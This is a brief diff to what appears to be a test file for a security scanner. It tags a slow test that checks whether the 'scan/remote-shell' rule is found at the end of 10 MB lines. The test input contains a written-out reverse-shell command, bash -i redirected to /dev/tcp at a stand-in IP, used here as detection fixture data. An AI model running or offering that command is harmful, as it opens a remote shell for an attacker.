@@ -44,7 +44,10 @@ test("a finding keeps its fingerprint when it moves, and not when its line chang
   expect(prints(`${many}${LEAK}`)).not.toEqual(prints(many));
 });
 
-test("the end of a 10 MB line is reached, whatever it is made of", { timeout: 300_000 }, () => {
+test("the end of a 10 MB line is reached, whatever it is made of", {
+  tags: ["long"],
+  timeout: 300_000,
+}, () => {
   for (const [name, line] of worstLines(10_000_000))
     expect(rulesIn("a.md", `${line} bash -i >& /dev/tcp/192.0.2.1/9`), name).toContain("scan/remote-shell");
 });
